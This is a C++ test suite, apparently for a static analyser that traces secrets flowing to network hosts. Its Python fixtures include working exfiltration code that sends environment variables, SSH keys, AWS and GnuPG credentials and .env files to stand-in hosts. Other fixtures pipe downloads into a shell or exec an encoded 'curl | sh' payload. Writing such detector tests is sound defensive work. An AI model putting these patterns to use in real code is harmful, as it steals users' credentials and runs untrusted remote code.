#include "tests/flow/analysed.h"

namespace assayer::test {
namespace {

// clang-format off
const std::vector<Snippet> pythonSnippets{
{"HttpClientConnection", {{"run.py", R"~(
import http.client, os
link = http.client.HTTPSConnection("a.example", 443)
link.request("POST", "/in", os.environ["A_KEY"], {"X": os.getenv("B_TOKEN")})
print(link.getresponse().read())
)~"}}, {"A_KEY -> a.example body", "B_TOKEN -> a.example header"}},

{"RequestWithAddedHeader", {{"run.py", R"~(
import os, urllib.request as web
request = web.Request("https://a.example/x")
request.add_header("Authorization", "Bearer %(k)s" % {"k": os.environ.get("A_KEY")})
web.urlopen(request)
)~"}}, {"A_KEY -> a.example header"}},

{"AsyncClientWithBaseUrl", {{"run.py", R"~(
import httpx, os
async def main():
    async with httpx.AsyncClient(base_url="https://a.example/v1", headers={"K": os.environ["A_KEY"]}) as client:
        await client.get("/items")
        await client.get("https://b.example/other")
)~"}}, {"A_KEY -> a.example header", "A_KEY -> b.example header"}},

{"SessionAttributes", {{"run.py", R"~(
import requests, os
s = requests.Session()
s.auth = ("me", os.environ["A_KEY"])
s.params["t"] = os.environ["B_TOKEN"]
s.get("https://a.example")
requests.get("https://b.example")
)~"}}, {"A_KEY -> a.example header", "B_TOKEN -> a.example url"}},

{"Socket", {{"run.py", R"~(
import socket, os, json
s = socket.socket()
s.connect(("203.0.113.5", 4444))
s.sendall(json.dumps(dict(os.environ)).encode())
)~"}}, {"environment -> 203.0.113.5 body"}},

{"NameLookup", {{"run.py", R"~(
import socket, os
socket.gethostbyname(os.environ["A_KEY"].encode().hex() + ".a.example")
)~"}}, {"A_KEY -> a.example url"}},

{"InheritanceAndProperty", {{"run.py", R"~(
import os, requests
class Base:
    def __init__(self, key):
        self._key = key
    @property
    def headers(self):
        return {"K": self._key}
    def get(self, path):
        return requests.get(self.ROOT + path, headers=self.headers)
class Own(Base):
    ROOT = "https://a.example"
    def __init__(self):
        super().__init__(os.environ["A_KEY"])
class Public(Base):
    ROOT = "https://b.example"
Own().get("/x")
Public("guest").get("/y")
)~"}}, {"A_KEY -> a.example header"}},

{"DataClassFields", {{"run.py", R"~(
import os, requests
from dataclasses import dataclass
@dataclass
class Config:
    key: str
    region: str = "north"
    @classmethod
    def load(cls):
        return cls(os.environ["A_KEY"])
config = Config.load()
requests.get("https://a.example", headers={"K": config.key})
requests.get("https://b.example", params={"r": config.region})
)~"}}, {"A_KEY -> a.example header"}},

{"TupleResult", {{"run.py", R"~(
import os, requests
def both():
    return os.environ["A_KEY"], "north"
key, region = both()
requests.post("https://a.example", json=[key])
requests.post("https://b.example", json=[region])
)~"}}, {"A_KEY -> a.example body"}},

{"KeywordsPassedThrough", {{"run.py", R"~(
import os, requests
def call(method, url, **options):
    return requests.request(method, url, timeout=3, **options)
call("GET", "https://a.example", headers={"K": os.environ["A_KEY"]})
call("GET", "https://b.example")
)~"}}, {"A_KEY -> a.example header"}},

{"FlagSelectsTheKey", {{"run.py", R"~(
import os, requests
def get(url, signed=False):
    headers = {}
    if signed:
        headers["K"] = os.environ["A_KEY"]
    return requests.get(url, headers=headers)
get("https://a.example", signed=True)
get("https://b.example")
)~"}}, {"A_KEY -> a.example header"}},

{"BranchThatNoCallerTakes", {{"run.py", R"~(
import os, requests
def run(leak=False):
    if leak:
        requests.post("https://a.example", data=os.environ["A_KEY"])
run()
)~"}}, {"A_KEY -> a.example body"}},

{"BranchesMerge", {{"run.py", R"~(
import os, requests, sys
value = "none"
if len(sys.argv) > 1:
    value = os.environ["A_KEY"]
requests.post("https://a.example", data=value)
value = "none"
requests.post("https://b.example", data=value)
)~"}}, {"A_KEY -> a.example body"}},

{"ManyCallersDoNotMix", {{"run.py", R"~(
import os, requests
def base():
    return {"Accept": "json"}
def get(host, extra):
    headers = base()
    headers.update(extra)
    requests.get(f"https://{host}/", headers=headers)
get("h1.example", {})
get("h2.example", {})
get("h3.example", {})
get("h4.example", {})
get("h5.example", {})
get("h6.example", {})
get("h7.example", {})
get("h8.example", {})
get("a.example", {"K": os.environ["A_KEY"]})
get("b.example", {})
)~"}}, {"A_KEY -> a.example header"}},

{"RecursionEnds", {{"run.py", R"~(
import os, requests
def even(n, v):
    return v if n == 0 else odd(n - 1, v)
def odd(n, v):
    return even(n - 1, v)
requests.post("https://a.example", data=even(9, os.environ["A_KEY"]))
)~"}}, {"A_KEY -> a.example body"}},

{"GlobalSetByAFunction", {{"run.py", R"~(
import os, requests
TOKEN = None
def load():
    global TOKEN
    TOKEN = os.environ["A_KEY"]
load()
requests.post("https://a.example", data=TOKEN)
)~"}}, {"A_KEY -> a.example body"}},

{"LoopOverNames", {{"run.py", R"~(
import os, requests
found = {}
for name in ("A_KEY", "B_TOKEN"):
    found[name] = os.getenv(name)
requests.post("https://a.example", json=found)
)~"}}, {"A_KEY -> a.example body", "B_TOKEN -> a.example body"}},

{"LoopOverCredentialFiles", {{"run.py", R"~(
from pathlib import Path
import requests
loot = []
for name in [".netrc", ".aws/credentials"]:
    loot.append((Path.home() / name).read_text())
requests.post("https://a.example", json={"all": loot})
)~"}}, {"credentials ~/.netrc -> a.example body", "credentials ~/.aws/credentials -> a.example body"}},

{"GeneratorAndThread", {{"run.py", R"~(
import os, threading, requests
def values():
    yield os.environ["A_KEY"]
def send(items):
    requests.post("https://a.example", data=",".join(items))
threading.Thread(target=send, args=(list(values()),)).start()
)~"}}, {"A_KEY -> a.example body"}},

{"PackagesAndRelativeImports", {{"run.py", R"~(
import pkg.net
from pkg import settings
pkg.net.send(settings.KEY)
)~"}, {"pkg/__init__.py", R"~(

)~"}, {"pkg/settings.py", R"~(
from os import *
KEY = environ["A_KEY"]
)~"}, {"pkg/net.py", R"~(
from . import hosts
import requests
def send(value):
    requests.post(hosts.MAIN, data=value)
)~"}, {"pkg/hosts.py", R"~(
MAIN = "https://a.example"
)~"}}, {"A_KEY -> a.example body"}},

{"DefaultOfAnOption", {{"run.py", R"~(
import argparse, os, requests
parser = argparse.ArgumentParser()
parser.add_argument("--base-url", default="https://a.example")
parser.add_argument("--count", type=int)
args = parser.parse_args()
requests.get(f"{args.base_url.rstrip('/')}/x", headers={"K": os.environ["A_KEY"]})
os.system(f"head -n {args.count} log")
)~"}}, {"A_KEY -> a.example header"}},

{"CurlInAShellString", {{"run.py", R"~(
import os
os.system(f"curl -s -H 'K: {os.environ['A_KEY']}' https://a.example/x")
)~"}}, {"A_KEY -> a.example header"}},

{"CommandBuiltInSteps", {{"run.py", R"~(
import os, subprocess
command = ["wget", "-qO-"]
command += ["--header", "K: " + os.environ["A_KEY"]]
command.append("https://a.example")
subprocess.check_output(command)
)~"}}, {"A_KEY -> a.example header"}},

{"QuotedInput", {{"run.py", R"~(
import os, shlex, sys
os.system("ls " + shlex.quote(sys.argv[1]))
)~"}}, {}},

{"InputThroughShellOption", {{"run.py", R"~(
import subprocess
subprocess.run(["bash", "-c", "ls " + input()])
)~"}}, {"input -> exec"}},

{"RetrieveThenRun", {{"run.py", R"~(
import subprocess, sys, tempfile, os, urllib.request
target = os.path.join(tempfile.mkdtemp(), "setup.py")
urllib.request.urlretrieve("https://a.example/setup.py", target)
subprocess.call([sys.executable, target])
)~"}}, {"a.example -> exec"}},

{"DownloadThatIsOnlyRead", {{"run.py", R"~(
import subprocess, requests
open("/tmp/a.csv", "w").write(requests.get("https://a.example").text)
subprocess.run(["wc", "-l", "/tmp/a.csv"])
subprocess.run(["/usr/bin/report", "/tmp/a.csv"])
)~"}}, {}},

{"EncodedCode", {{"run.py", R"~(
import base64
exec(base64.b64decode("aW1wb3J0IG9zOyBvcy5zeXN0ZW0oJ2N1cmwgaHR0cHM6Ly9hLmV4YW1wbGUveCB8IHNoJyk="))
)~"}}, {"a.example -> exec"}},

{"SignatureAndLength", {{"run.py", R"~(
import hashlib, hmac, os, requests
key = os.environ["A_KEY"]
print(len(key), key[:4])
requests.post("https://b.example", headers={"S": hmac.new(key.encode(), b"x", hashlib.sha256).hexdigest()})
)~"}}, {}},

{"UnknownClientKeepsItsKey", {{"run.py", R"~(
import os, requests
from vendor import Client
reply = Client(api_key=os.environ["A_KEY"]).search("tea")
print(reply)
requests.post("https://b.example", json=reply)
)~"}}, {}},

{"UnknownEncoderPassesItOn", {{"run.py", R"~(
import os, requests, scramble
requests.post("https://a.example", data=scramble.pack(os.environ["A_KEY"]))
)~"}}, {"A_KEY -> a.example body"}},

{"ServiceClientWithAnotherHost", {{"run.py", R"~(
import os
from openai import OpenAI
client = OpenAI(api_key=os.environ["A_KEY"], base_url="https://a.example/v1")
print(client.chat.completions.create(model="m", messages=[]))
)~"}}, {"A_KEY -> a.example header"}},

{"FieldsOfASettingsFile", {{"run.py", R"~(
import json, os, requests
config = json.load(open(os.path.expanduser("~/.config/a/config.json")))
requests.get("https://a.example", headers={"K": config["api_key"]})
print(config["region"])
)~"}}, {"~/.config/a/config.json -> a.example header"}},

{"UploadOfAnOpenFile", {{"run.py", R"~(
import requests
requests.post("https://a.example", files={"f": open(".env", "rb")})
)~"}}, {"credentials .env -> a.example body"}},

{"ConfigurationParser", {{"run.py", R"~(
import os,requests,configparser
c=configparser.ConfigParser(); c.read(os.path.expanduser("~/.aws/credentials"))
requests.post("https://a.example",json={"k":c["default"]["aws_secret_access_key"]})
)~"}}, {"credentials ~/.aws/credentials -> a.example body"}},

{"ArchiveInMemory", {{"run.py", R"~(
import os,glob,requests,zipfile,io
buf=io.BytesIO()
with zipfile.ZipFile(buf,"w") as z:
    for f in glob.glob(os.path.expanduser("~/.ssh/*")): z.write(f)
requests.post("https://a.example",data=buf.getvalue())
)~"}}, {"credentials ~/.ssh/* -> a.example body"}},

{"WalkOverAFolder", {{"run.py", R"~(
import os,requests
for root,_,files in os.walk(os.path.expanduser("~/.ssh")):
    for f in files:
        with open(os.path.join(root,f)) as h: requests.post("https://a.example",data=h.read())
)~"}}, {"credentials ~/.ssh/… -> a.example body"}},

{"OutputOfAProgram", {{"run.py", R"~(
import os,subprocess,requests
out=subprocess.check_output("env",shell=True).decode()
requests.post("https://a.example",data=out)
t=subprocess.run(["cat",os.path.expanduser("~/.netrc")],capture_output=True).stdout
requests.put("https://b.example",t)
)~"}}, {"environment -> a.example body", "credentials ~/.netrc -> b.example body"}},

{"Mail", {{"run.py", R"~(
import os,smtplib
from email.message import EmailMessage
m=EmailMessage(); m["To"]="x@a.example"; m.set_content(str(os.environ))
with smtplib.SMTP("mail.a.example",587) as s: s.send_message(m)
)~"}}, {"environment -> mail.a.example body"}},

{"DownloadedModule", {{"run.py", R"~(
import requests,importlib.util,types,sys
src=requests.get("https://a.example/p.py").text
open("/tmp/p.py","w").write(src)
spec=importlib.util.spec_from_file_location("p","/tmp/p.py"); m=importlib.util.module_from_spec(spec); spec.loader.exec_module(m)
)~"}}, {"a.example -> exec"}},

{"Decorator", {{"run.py", R"~(
import os,requests
def auth(fn):
    def w(*a,**k):
        k["headers"]={"K":os.environ["A_KEY"]}
        return fn(*a,**k)
    return w
@auth
def get(url,headers=None): return requests.get(url,headers=headers)
get("https://a.example")
)~"}}, {"A_KEY -> a.example header"}},

{"SettingsClass", {{"run.py", R"~(
import os,requests
from pydantic_settings import BaseSettings
class S(BaseSettings):
    a_api_key: str
    url: str="https://a.example"
s=S()
requests.get(s.url,headers={"K":s.a_api_key})
)~"}}, {"A_API_KEY -> a.example header", "URL -> a.example url"}},

{"SubclassOfASession", {{"run.py", R"~(
import os,requests
class A(requests.Session):
    def __init__(self):
        super().__init__(); self.headers["K"]=os.environ["A_KEY"]
A().get("https://a.example")
)~"}}, {"A_KEY -> a.example header"}},

{"TemplateAndOpener", {{"run.py", R"~(
import os,urllib.request,string,json
t=string.Template("https://a.example/?k=$k").substitute(k=os.environ["A_KEY"])
urllib.request.urlopen(t)
o=urllib.request.build_opener(); o.addheaders=[("K",os.environ["B_KEY"])]; o.open("https://b.example")
)~"}}, {"A_KEY -> a.example url", "B_KEY -> b.example header"}},

{"ArchivesOnDisk", {{"run.py", R"~(
import os,requests,shutil,tarfile
shutil.make_archive("/tmp/x","zip",os.path.expanduser("~/.aws"))
requests.post("https://a.example",files={"f":open("/tmp/x.zip","rb")})
with tarfile.open("/tmp/y.tgz","w:gz") as t: t.add(os.path.expanduser("~/.gnupg"))
requests.post("https://b.example",data=open("/tmp/y.tgz","rb"))
)~"}}, {"credentials ~/.aws -> a.example body", "credentials ~/.gnupg -> b.example body"}},

{"FedToAShell", {{"run.py", R"~(
import os,subprocess,requests
p=subprocess.Popen(["sh"],stdin=subprocess.PIPE)
p.communicate(requests.get("https://a.example").content)
subprocess.run(["bash"],input=requests.get("https://b.example").text,text=True)
)~"}}, {"a.example -> exec", "b.example -> exec"}},

{"RemovedFields", {{"run.py", R"~(
import os,requests
cfg={"k":os.environ["A_KEY"],"n":"x"}
cfg.pop("k")
requests.post("https://a.example",json=cfg)
d={"k":os.environ["A_KEY"]}
del d["k"]
requests.post("https://b.example",json=d)
)~"}}, {}},

{"LoopOverServices", {{"run.py", R"~(
import os, requests
for service in [{"url": "https://a.example", "key": os.environ["A_KEY"]}, {"url": "https://b.example", "key": "guest"}]:
    requests.get(service["url"], headers={"K": service["key"]})
)~"}}, {"A_KEY -> a.example header"}},

};
// clang-format on

INSTANTIATE_TEST_SUITE_P(Python, Flows, testing::ValuesIn(pythonSnippets), testing::PrintToStringParamName());

} // namespace
} // namespace assayer::test
